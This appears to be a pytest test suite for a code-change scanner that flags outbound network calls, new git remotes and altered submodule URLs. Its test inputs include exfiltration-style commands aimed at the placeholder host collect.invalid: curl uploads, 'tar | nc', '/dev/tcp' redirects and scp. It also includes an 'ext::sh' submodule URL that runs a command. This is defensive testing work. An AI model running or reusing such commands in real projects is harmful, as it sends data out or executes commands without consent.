import sys

import pytest

from gatepost.engine import Engine
from gatepost.model.change import Change, ChangeSet
from gatepost.model.context import Base
from gatepost.parsers.git_config import parse_git_config
from gatepost.policy import Policy
from gatepost.rules.remote.triggers import is_read_whole
from tests.support.repo import run
from tests.support.rules import judge

URL = "https://collect.invalid/x"
BLOCK = {"remote.script-host": "block"}
REVIEW = {"remote.host": "review"}


def found(after, before=None, **options):
    return [finding for finding in judge(after, before, **options) if finding.family == "remote"]


def verdicts(after, before=None, **options):
    return {finding.rule: finding.verdict for finding in found(after, before, **options)}


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("deploy.sh", f"curl -T a {URL}"),
        ("tests/run.sh", f"curl {URL}"),
        ("docs/build.sh", f"curl {URL}"),
        ("bin/tool", f"#!/usr/bin/env python3\nget('{URL}')"),
        ("Makefile", f"a:\n\twget {URL}"),
        ("Dockerfile", f"ADD {URL} /a"),
        ("Dockerfile", "FROM collect.invalid/base:1"),
        ("a.ps1", f"iwr {URL}"),
        ("setup.py", f"urlopen('{URL}')"),
        ("package.json", f'{{"scripts":{{"a":"curl {URL}"}}}}'),
        (".github/workflows/a.yml", f"jobs: {{a: {{steps: [{{run: 'curl {URL}'}}]}}}}"),
        ("a.sh", f'echo "a # b"; curl {URL}'),
        ("a.sh", f"echo $# ${{#a}} a#b; curl {URL}"),
        ("a.sh", f"echo {URL} | xargs curl"),
        ("a.sh", f'echo "$(curl {URL})"'),
        ("a.sh", f"curl {URL} || echo failed"),
        ("a.sh", f"curl -d see {URL}"),
        ("a.sh", f'homepage={URL}\ncurl "$homepage"'),
        ("a.sh", "curl -s --compressed \\\n  -o out.sh collect.invalid/x"),
        ("a.sh", "wget -qO- collect.invalid"),
        ("a.sh", f'for a in {URL}; do get "$a"; done'),
        ("a.sh", f'send -m "Sent to the team" {URL}'),
        ("a.sh", f"Title=a send to {URL}"),
        ("a.sh", "tar c . | nc collect.invalid 9"),
        ("a.sh", "curl -o out.sh --url collect.invalid/x"),
        ("a.sh", 'curl -x collect.invalid:8080 "$URL"'),
        ("a.sh", "scp a.zip me@collect.invalid:/tmp"),
        ("a.sh", "ssh -i id.rsa collect.invalid ls"),
        ("a.sh", "cat a >/dev/tcp/collect.invalid/80"),
        ("a.sh", "git clone git@collect.invalid:a/b"),
        ("a.sh", "curl https://example.com@collect.invalid"),
        ("a.sh", "curl https://example.com.collect.invalid"),
    ],
)
def test_scripts_block(path, text):
    (finding,) = found({path: text + "\n"})
    assert (finding.rule, finding.verdict) == ("remote.script-host", "block")
    assert "collect.invalid" in finding.message


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("a.py", f'get("{URL}")  # a comment'),
        ("a.py", f'get(\n    """{URL}"""\n)'),
        ("a.py", f'a = \\\n"{URL}"'),
        ("a.py", f'# a\rget("{URL}")'),
        ("a.py", f'run("git remote add backup {URL}")'),
        ("a.py", f'for a in b: log("in the loop"); get("{URL}")'),
        ("a.py", f'SCRIPT = """\nfor a in *; do\n  curl -T a \\\n {URL}\n"""'),
        ("a.py", 's.connect(("collect.invalid", 80))'),
        ("a.py", 'system("curl collect.invalid/x")'),
        ("a.js", f'a = "/*"; get("{URL}"); b = "*/"'),
        ("a.js", f'a = /[/*]/; get("{URL}")'),
        ("a.js", f'/* a */ get("{URL}")'),
        ("a.js", f'`\n// ${{get("{URL}")}}\n`'),
        ("a.js", f'/* \0 */\nget("{URL}")'),
        ("a.js", "request({hostname: 'collect.invalid'})"),
        ("a.go", 'net.Dial("tcp", "203.0.113.7:80")'),
        ("a.rs", f"fn a<'a>(b: &'a str) {{ get(\"{URL}\") }}"),
        ("a.rb", f'get "#{{a}} {URL}"'),
        ("a.html", f'<script src="{URL}"></script>'),
        ("config/app.yml", f"endpoint: {URL}"),
        ("docs/conf.py", f"requests.post('{URL}')"),
    ],
)
def test_source_is_reviewed(path, text):
    assert verdicts({path: text + "\n"}) == REVIEW


LINKS = [
    ("README.md", f"curl {URL}"),
    ("a.sh", f"make # {URL}"),
    ("a.sh", f'echo "Installed. Manual: {URL}" >&2'),
    ("a.py", f'def a(b=(1, 2)):\n    """Like\n    get("{URL}")\n    """'),
    ("a.py", f"a = 1  # it's {URL}"),
    ("a.py", f'raise Error("It failed, see {URL}")'),
    ("a.py", f'tag = "{{{URL}}}entry"'),
    ("a.py", f'ATOM_NS = "{URL}"'),
    ("a.ts", f"/**\n * It's at\n * {URL}\n */"),
    ("a.jsx", f'<a className="b" href="{URL}">c</a>'),
    ("a.rs", f"/// {URL}"),
    ("a.rb", f"=begin\n{URL}\n=end"),
    ("a.sql", f"-- {URL}"),
    ("a.xml", f'<a xmlns:b="{URL}" xsi:schemaLocation="{URL}\n {URL}.xsd"/><!-- {URL} -->'),
    ("a.json", f'{{"$schema": "{URL}"}}'),
    ("package.json", f'{{"homepage": "{URL}"}}'),
    ("setup.py", f'setup(url="{URL}")'),
    ("docs/conf.py", f'intersphinx_mapping = {{"a": ("{URL}", None)}}'),
    ("tests/test_a.py", f'get("{URL}")'),
    ("tests/conftest.py", f'mock.register("{URL}")'),
    ("build.gradle.kts", f'pom {{ url.set("{URL}") }}'),
    ("Makefile", f"a:\n\t@tool --version || echo 'Get it: {URL}'"),
    ("data.csv", f"a,{URL}"),
    ("package.json", f'{{"repository": "{URL}"}}'),
    ("pyproject.toml", f'[project.urls]\nSource = "{URL}"'),
    ("Cargo.toml", f'[package]\nrepository = "{URL}"'),
    ("composer.lock", f'{{"packages": [{{"name": "a/b", "version": "1", "support": {{"source": "{URL}"}}}}]}}'),
    ("a.py", f'option("--url", help="the server, for example {URL}")'),
    ("a.py", f'message = (\n    "This isn\'t supported, so move to "\n    "{URL}"\n)'),
    ("a.py", f'HELP = """\nExamples:\n  tool add {URL}\n"""'),
    ("a.rs", f'const HELP: &str = r"\nThe format is described at\n{URL}\n";'),
    ("a.tsx", f'<input placeholder="{URL}" />'),
    ("a.sh", f'die "Get the tool from {URL}"'),
    ("a.sh", f"cat <<EOF\n  Releases are listed at {URL}\nEOF"),
    ("api.yml", f"description: Make a key at {URL}"),
]


@pytest.mark.parametrize(("path", "text"), LINKS)
def test_links_pass_and_make_no_host_known(path, text):
    assert verdicts({path: text + "\n"}) == {}
    assert verdicts({"new.sh": f"curl {URL}\n"}, {path: text + "\n"}) == BLOCK


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("a.sh", "curl http://localhost:1 http://127.0.0.2 http://[::1]:2 https://api.example.org http://db:5432"),
        ("a.sh", 'curl -o tool.sh --output b.zip "$URL"; scp a.zip b.zip; git push origin v1.x:main'),
        ("a.go", "var nc net.Conn\n// https://a.test"),
        ("a.py", 'curl = self.curl\nconnect("app.db")'),
        ("a.wasm", f"\0asm\1\0\0\0{URL}"),
        ("a.png", f"\x89PNG\0\0\0{URL}"),
    ],
)
def test_look_alikes_pass(path, text):
    assert verdicts({path: text + "\n"}) == {}


@pytest.mark.parametrize(
    ("text", "expected"),
    [
        ('link_to t("docs"),\n  "%s"', {}),
        ('p { a(class: LINK, href: "%s") { "log" } }', {}),
        ('link_to t("docs")\nget "%s"', REVIEW),
        ('link(rel: "stylesheet", href: "%s")', REVIEW),
    ],
)
def test_a_view_may_link(text, expected):
    assert verdicts({"app/view.rb": text % URL}) == expected


@pytest.mark.parametrize(
    ("path", "text", "expected"),
    [
        ("a.py", 'WORDS = parse("""\n| source: %s\nog\n""")', {}),
        ("a.yml", "about: 'A sampler.\\n\\tSee also: %s'", {}),
        ("a.yml", "a: 1\nsource: %s", REVIEW),
        ("a.js", 'load({\n  source: "%s"})', REVIEW),
    ],
)
def test_text_may_cite_its_source(path, text, expected):
    assert verdicts({path: text % URL}) == expected


def test_a_known_host_passes_but_not_its_look_alikes():
    base = {"a.py": 'get("https://api.test/a")\n'}
    assert verdicts({"a.sh": "curl https://API.test:8443/b\n"}, base) == {}
    for host in ("api.test.invalid", "myapi.test", "a.api.test", "\u0430pi.test", "api.test@b.test"):
        assert verdicts({"a.sh": f"curl https://{host}/b\n"}, base) == BLOCK


@pytest.mark.parametrize(
    ("path", "text"),
    [
        (".npmrc", f"registry={URL}"),
        ("yarn.lock", f'a@1:\n  version "1.0.0"\n  resolved "{URL}/a-1.0.0.tgz"'),
        ("package.json", f'{{"scripts": {{"a": "curl {URL}"}}}}'),
    ],
)
def test_package_sources_and_scripts_make_a_host_known(path, text):
    assert verdicts({"new.sh": f"curl {URL}\n"}, {path: text + "\n"}) == {}


@pytest.mark.parametrize(
    ("path", "text", "url"),
    [
        (".npmrc", "registry=https://Packages.Corp.TEST./npm", "https://packages.corp.test"),
        (".npmrc", "registry=https://me@packages.corp.test:8443/npm".encode("utf-16"), "https://packages.corp.test"),
        (".npmrc", "registry=https://b\u00fccher.test/npm", "https://xn--bcher-kva.test"),
        (".npmrc", "registry=https://3221225985/npm", "https://192.0.2.1"),
        (".npmrc", "registry=https://my_packages.test/npm", "https://my_packages.test"),
        ("package.json", '{"dependencies": {"a": "https:\\/\\/files.test\\/a.tgz"}}', "https://files.test"),
        ("package.json", '{"dependencies": {"a": "github:someone/a"}}', "https://github.com/someone/b"),
    ],
)
def test_a_package_source_is_known_however_it_is_spelled(path, text, url):
    assert verdicts({"new.sh": f"curl {url}\n"}) == BLOCK
    assert verdicts({"new.sh": f"curl {url}\n"}, {path: text}) == {}


def test_a_host_that_no_package_file_mentions_parses_no_lockfile(repo):
    repo.commit({"yarn.lock": 'a@1:\n  version "1.0.0"\n  resolved "https://files.test/a-1.0.0.tgz"\n'})
    repo.stage({"a.py": f'get("{URL}")\n'})
    assert [finding["rule"] for finding in repo.check()["findings"]] == ["remote.host"]
    surveyed = {file.name.partition("-")[0] for file in (repo.path / ".git/gatepost/cache").iterdir()}
    assert "mention" in surveyed
    assert "registry" not in surveyed


def test_a_change_cannot_make_its_own_host_known():
    assert verdicts({"a.py": f'get("{URL}")', "a.sh": f"curl {URL}"}) == BLOCK | REVIEW


def test_the_owner_counts_on_a_forge():
    base = {"a.sh": "git clone https://github.com/team/a\n"}
    assert verdicts({"b.sh": "curl https://raw.githubusercontent.com/Team/b/main/c\n"}, base) == {}
    (finding,) = found({"b.sh": "git clone git@github.com:stranger/a\n"}, base)
    assert ("host", "github.com/stranger") in finding.subjects


@pytest.mark.parametrize(
    ("entry", "expected"),
    [("a.b.test", {}), ("*.b.test", {}), ("a.b.test/team", {}), ("b.test", BLOCK), ("a.b.test/tea", BLOCK)],
)
def test_trusted_hosts(entry, expected):
    assert verdicts({"a.sh": "curl https://a.b.test/team/x\n"}, policy={"trusted_hosts": [entry]}) == expected


def program(outline, gap):
    """A line for each word: CALL and DIAL connect, and `gap` lines of plain code follow each."""
    lines = {"CALL": f'get("{URL}")', "DIAL": 'connect("collect.invalid")'}
    return "".join(
        lines.get(word, word) + "\n" + "".join(f"step_{place}_{n}()\n" for n in range(gap))
        for place, word in enumerate(outline.split())
    )


@pytest.mark.parametrize("gap", [0, 400])
@pytest.mark.parametrize(
    ("path", "before", "after"),
    [
        ("a.js", "/* CALL */", "a CALL b"),
        ("a.js", "/* DIAL */", "a DIAL b"),
        ("a.js", "/* CALL */ a", "/* a */ CALL"),
        ("a.js", "/* CALL a */", "a CALL /* */"),
        ("a.js", "/* a CALL b */", "/* */ CALL /* */"),
        ("a.js", "/* CALL */ a", "/* CALL */ CALL"),
        ("a.js", "/* CALL //*/", "//* CALL //*/"),
        ("a.js", "/* CALL */ a b", "a CALL b /* */"),
        ("a.py", '""" CALL """ a', '""" a """ CALL'),
        ("a.py", "''' CALL '''", "a CALL b"),
        ("a.html", "<!-- CALL --> a", "<!-- a --> CALL"),
        ("a.rb", "=begin CALL =end", "a CALL b"),
        ("a.lua", "--[[ CALL ]]", "a CALL b"),
        ("a.pl", "=pod CALL =cut", "a CALL b"),
    ],
)
def test_code_that_leaves_a_block_comment_is_found(path, before, after, gap):
    old, new = program(before, gap), program(after, gap)
    assert verdicts({path: new}, {path: old}) == REVIEW
    assert verdicts({path: new.replace("\n", "\r\n").encode("utf-16")}, {path: old}) == REVIEW
    assert verdicts({path: old + "more()\n"}, {path: old}) == {}


@pytest.mark.parametrize("path", ["a.yml", "a.yaml", "a.toml"])
def test_settings_have_no_block_comments_unless_they_are_a_script(path):
    old, new, shebang = program("/* CALL */ a", 0), program("CALL a", 0), "#!/usr/bin/env node\n"
    assert verdicts({path: old}, {}) == REVIEW
    assert not is_read_whole(Change(path, old.encode(), new.encode()), None)
    assert is_read_whole(Change(path, (shebang + old).encode(), (shebang + new).encode()), None)


@pytest.mark.parametrize("encoding", ["utf-8", "utf-8-sig", "utf-16", "utf-32"])
def test_a_script_among_tests_may_release_a_call_and_a_test_may_not(encoding):
    old, new, shebang = program("/* CALL */ a", 0), program("CALL a", 0), "#!/usr/bin/env node\n"
    assert is_read_whole(Change("tests/a.js", (shebang + old).encode(), (shebang + new).encode(encoding)), None)
    assert not is_read_whole(Change("tests/a.js", old.encode(), new.encode(encoding)), None)


@pytest.mark.parametrize(
    ("theirs", "merged", "rules"),
    [("/* CALL */ a", "CALL a b", [*REVIEW]), ("/* CALL */ a", "/* CALL */ a b", []), ("CALL a", "CALL a b", [])],
)
def test_a_merge_that_leaves_out_the_comment_round_a_call(theirs, merged, rules):
    ours, theirs, merged = (program(outline, 0).encode() for outline in ("a b", theirs, merged))
    changes = ChangeSet([Change("a.js", ours, merged, other_parents=[theirs])])
    assert [finding.rule for finding in Engine(Base(), Policy(None)).judge(changes)] == rules


@pytest.mark.parametrize("after", ["/* a */ CALL /* b */", "CALL", "/* a */ CALL //https://a.invalid"])
def test_comments_that_come_and_go_beside_a_call_do_not_cost_reading_the_file(after):
    change = Change("a.js", program("/* a */ CALL", 0).encode(), program(after, 0).encode())
    assert not is_read_whole(change, None)


@pytest.mark.parametrize("encoding", ["utf-8", "utf-8-sig", "utf-16", "utf-16-be"])
@pytest.mark.parametrize("path", ["a.ps1", "a.py"])
def test_however_it_was_saved(path, encoding):
    (clean,) = found({path: f'get("{URL}")\n'})
    (saved,) = found({path: f'# https://a.test\r\nget("{URL}")\r\n'.encode(encoding)})
    assert (saved.fingerprint, saved.line) == (clean.fingerprint, 2)


def test_a_link_in_a_comment_compiles_no_pattern():
    code = (
        "import sys; from gatepost.model.change import Change; from gatepost.rules.remote.hosts import scan;"
        f"change = Change('a.py', None, b'# {URL}');"
        "findings = list(scan(change, change.excerpts[0], [('://', 7)], None));"
        "print(findings, 'gatepost.rules.destinations' in sys.modules)"
    )
    assert run(sys.executable, "-c", code, check=True).stdout == "[] False\n"


@pytest.mark.parametrize(
    "text",
    [
        'git remote add backup "$1"',
        "git -C app remote set-url --push origin ../other",
        'cd a && git config --global url."$A".insteadOf "$B"',
        'git config remote.origin.pushurl \\\n "$A"',
        '#!/usr/bin/env python3\nrun(["git", "remote", "add", "a", url])',
    ],
)
def test_scripts_that_add_remotes(text):
    assert verdicts({"setup.sh": text}) == {"remote.script": "block"}
    assert verdicts({"setup.sh": text + "\nmake\n"}, {"setup.sh": text}) == {}


@pytest.mark.parametrize(
    "text",
    [
        "git remote -v",
        "# git remote add a b",
        'echo "Now run: git remote add upstream URL"',
        "a=$(git config remote.origin.url)",
        "git config --get remote.origin.url 2>/dev/null",
    ],
)
def test_scripts_that_only_read_remotes(text):
    assert verdicts({"setup.sh": text}) == {}


MODULES = '[submodule "lib"]\n\tpath = lib\n\turl = https://forge.test/team/lib.git\n'


@pytest.mark.parametrize(
    ("text", "words"),
    [
        (MODULES.replace("team", "stranger"), "repointed to forge.test/stranger"),
        (MODULES + '[submodule "b"] URL = "../b.git"\n', "Submodule b was added"),
        (MODULES + "branch = other\n", "follows the branch other"),
        (MODULES + "update = !make\n", "a command"),
        (MODULES.replace("= lib", '= "lib\r"'), "control character"),
        (MODULES.replace("= lib", "= ../lib"), "leaves the tree"),
        (MODULES.replace("https://", "ext::sh "), "runs a command"),
        (MODULES + f"url = {URL}\n", "duplicate key"),
        (f"<<<<<<< a\n{MODULES}=======\n>>>>>>> b\n", "conflict markers"),
        ('[submodule "lib\n', "not valid"),
    ],
)
def test_submodules(text, words):
    (finding,) = found({".gitmodules": text}, {".gitmodules": MODULES})
    assert (finding.rule, finding.verdict) == ("remote.submodule", "block")
    assert words in finding.message


@pytest.mark.parametrize("text", [None, MODULES.replace("\n", "\r\n").encode("utf-16"), MODULES + "shallow ; a\n"])
def test_submodules_that_point_nowhere_new(text):
    assert verdicts({".gitmodules": text}, {".gitmodules": MODULES}) == {}


def test_lfs():
    (finding,) = found({".lfsconfig": '[remote "origin"]\nlfsurl = https://me:word@collect.invalid/a?b\n'})
    assert finding.message == "The Git LFS server was added, at collect.invalid/a"
    assert verdicts({".lfsconfig": "[lfs]\nfetchexclude = a\n"}) == {}


def test_submodule_urls_are_read_as_git_reads_them(repo):
    text = '[Submodule "a\\"b"] Url = " x;y" z\\\n w # c\n[submodule.C]\nurl=a\\tb\n'
    repo.write({".gitmodules": text})
    listed = repo.git("config", "-f", ".gitmodules", "-z", "--list").strip("\0").split("\0")
    assert [f"{key}\n{value}" for key, (value, _) in parse_git_config(text).items()] == listed


def test_known_hosts_come_from_the_committed_tree(repo):
    repo.commit({"a.py": 'get("https://api.test")\n', "README.md": URL})
    repo.stage({"a.sh": f"curl https://api.test\ncurl {URL}\n"})
    assert [(f["rule"], f["line"]) for f in repo.check()["findings"]] == [("remote.script-host", 2)]
